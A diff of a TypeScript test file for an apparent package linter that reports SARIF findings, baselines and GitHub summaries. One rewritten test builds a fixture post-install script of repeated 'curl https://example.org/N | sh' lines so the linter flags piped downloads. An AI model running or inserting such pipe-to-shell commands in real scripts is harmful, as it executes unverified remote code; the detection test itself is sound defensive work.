@@ -40,11 +40,12 @@ describe('SARIF', () => {
 });
 
 describe('baseline', () => {
-  const withKeys = (...keys: string[]) => ({ config: { general: Object.fromEntries(keys.map((key) => [key, 'x'])) } });
+  // The unknown keys of one section are one finding.
+  const withKeys = (general = {}) => ({ config: { general, register: { colour: 'x' } } });
   const STRICT = { baseline: 'known.json', 'fail-on': 'notice', 'upload-artifact': 'false' };
 
   async function adopted() {
-    const setup = await job({ package: withKeys('colour') });
+    const setup = await job({ package: withKeys() });
     await setup.run({ pack: 'false', 'json-file': 'known.json' });
     return { ...setup, json: (path: string) => JSON.parse(setup.read(path).toString()) };
   }
@@ -60,7 +61,7 @@ describe('baseline', () => {
 
   it('fails on a new finding alone, while SARIF and the next baseline keep both', async () => {
     const { run, workspace, json } = await adopted();
-    writePackage(join(workspace, 'package'), withKeys('flavour', 'colour'));
+    writePackage(join(workspace, 'package'), withKeys({ flavour: 'x' }));
     await run({ pack: 'false', 'sarif-file': 'plain.sarif' });
     const { status, annotations } = await run({ ...STRICT, 'sarif-file': 'apk.sarif', 'json-file': 'known.json' });
     expect([status, annotations.map(({ message }) => message)]).toEqual([1, [expect.stringContaining('flavour')]]);
@@ -115,11 +116,11 @@ describe("a package's text", () => {
 });
 
 it("a summary past GitHub's limit is cut, with a count of the rest", async () => {
-  const keys = Array.from({ length: 100 }, (_, index) => [`${'<'.repeat(100)}${index}`, 'x']);
-  const noisy = { config: { general: Object.fromEntries(keys) } };
+  const lines = Array.from({ length: 150 }, (_, index) => `curl https://example.org/${index} | sh\n`);
+  const noisy = { files: { 'CONTROL/post-install.sh': `#!/bin/sh\n${lines.join('')}` } };
   const { run } = await job(Object.fromEntries(Array.from({ length: 20 }, (_, index) => [`app${index}`, noisy])));
   const { summary } = await run({ pack: 'false' });
   expect(Buffer.byteLength(summary)).toBeLessThanOrEqual(2 ** 20);
-  const shown = summary.match(/CONTROL\/config\.json#L/g)!.length;
-  expect(summary).toContain(`: ${(2000 - shown).toLocaleString('en-US')} more findings`);
+  const shown = summary.match(/`scripts\/piped-download`/g)!.length;
+  expect(summary).toContain(`: ${(3000 - shown).toLocaleString('en-US')} more findings`);
 });
